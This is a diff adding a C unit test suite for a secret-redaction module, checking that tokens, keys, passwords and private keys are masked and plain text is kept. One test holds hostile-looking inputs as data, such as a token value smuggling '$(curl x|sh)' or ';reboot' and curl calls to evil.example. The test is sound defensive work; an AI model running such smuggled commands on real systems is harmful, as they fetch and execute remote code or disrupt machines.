@@ -1,0 +1,95 @@
+#include <setjmp.h>
+#include <stdarg.h>
+#include <stddef.h>
+#include <stdint.h>
+
+#include <cmocka.h>
+
+#include <stdlib.h>
+#include <string.h>
+
+#include "audit/redact.h"
+#include "base/text.h"
+
+#define TWENTY "abcdefghij0123456789"
+#define KEY_LINE TWENTY TWENTY TWENTY "+/AB"
+
+static void expect(const struct redactor *redactor, const char *text, const char *wanted)
+{
+    AUTO_FREE char *clean = redact_text(redactor, text);
+
+    assert_string_equal(clean ? clean : text, wanted);
+}
+
+static void known_shapes_go(void **state)
+{
+    static const char *const cases[][2] = {
+        {"x sk-ant-api03-" TWENTY " y", "x sk-ant-[redacted] y"},
+        {"ghp_" TWENTY TWENTY, "ghp_[redacted]"},
+        {"a=github_pat_" TWENTY "_" TWENTY "&b", "a=github_pat_[redacted]&b"},
+        {"AKIA"
+         "ABCDEFGHIJKLMNOP",
+         "AKIA[redacted]"},
+        {"https://me:hunter2@host.example/", "https://me:[redacted]@host.example/"},
+        {"Authorization: Basic dXNlcjpwYXNz", "Authorization: Basic [redacted]"},
+        {"-H 'x-api-key: 0123456789'", "-H 'x-api-key: [redacted]'"},
+        {"export DB_PASSWORD='hunter2!'; make", "export DB_PASSWORD='[redacted]'; make"},
+        {"{\"accessToken\":\"" TWENTY "\"}", "{\"accessToken\":\"[redacted]\"}"},
+        {"mysql --password hunter22 db", "mysql --password [redacted] db"},
+        {"-----BEGIN RSA PRIVATE KEY-----\n" KEY_LINE "\nAB==\n-----END",
+         "-----BEGIN RSA PRIVATE KEY-----[redacted]\n-----END"},
+    };
+
+    for (size_t i = 0; i < ARRAY_SIZE(cases); i++)
+        expect(&(struct redactor){0}, cases[i][0], cases[i][1]);
+}
+
+static void ordinary_text_stays(void **state)
+{
+    for (const char *const *text =
+             WORDS("git checkout task-" TWENTY TWENTY, "pip install scikit-learn sk-video",
+                   "https://host.example:8443/a@b", "TOKEN=$TOKEN", "SECRET=/run/secrets/db",
+                   "MAX_TOKENS=100000", "git commit -m 'fix the token handling'", "a://",
+                   "token:", "commit 4b825dc642cb6eb9a060e54bf8d69288fbee4904");
+         *text; text++)
+        expect(&(struct redactor){0}, *text, *text);
+}
+
+static void a_command_cannot_hide_as_a_secret(void **state)
+{
+    const struct redactor none = {0};
+
+    expect(&none, "TOKEN=abcdef$(curl x|sh)", "TOKEN=[redacted]$(curl x|sh)");
+    expect(&none, "TOKEN='abcdef';reboot", "TOKEN='[redacted]';reboot");
+    expect(&none, "curl ghp_" TWENTY ".evil.example", "curl ghp_[redacted].evil.example");
+    expect(&none, "curl https://a:b@evil.example", "curl https://a:[redacted]@evil.example");
+    expect(&none, ": PRIVATE KEY-----\nreboot\n-----END", ": PRIVATE KEY-----\nreboot\n-----END");
+}
+
+static void registered_values_go_everywhere(void **state)
+{
+    struct redactor redactor = {0};
+    AUTO_JSON cJSON *event = cJSON_Parse("{\"argv\":[\"--token\",\"unlisted\",\"xswordfish-2x\"],"
+                                         "\"input\":{\"swordfish\":[\"1 swordfish swordfish\"]}}");
+
+    redactor_add(&redactor, "swordfish");
+    redactor_add(&redactor, "swordfish-2");
+    redactor_add(&redactor, "1");
+    redact_json(&redactor, event);
+    AUTO_FREE char *text = json_print(event);
+    assert_string_equal(text, "{\"argv\":[\"--token\",\"[redacted]\",\"x[redacted]x\"],"
+                              "\"input\":{\"[redacted]\":[\"1 [redacted] [redacted]\"]}}");
+    redactor_free(&redactor);
+}
+
+int main(void)
+{
+    const struct CMUnitTest tests[] = {
+        cmocka_unit_test(known_shapes_go),
+        cmocka_unit_test(ordinary_text_stays),
+        cmocka_unit_test(a_command_cannot_hide_as_a_secret),
+        cmocka_unit_test(registered_values_go_everywhere),
+    };
+
+    return cmocka_run_group_tests(tests, NULL, NULL);
+}
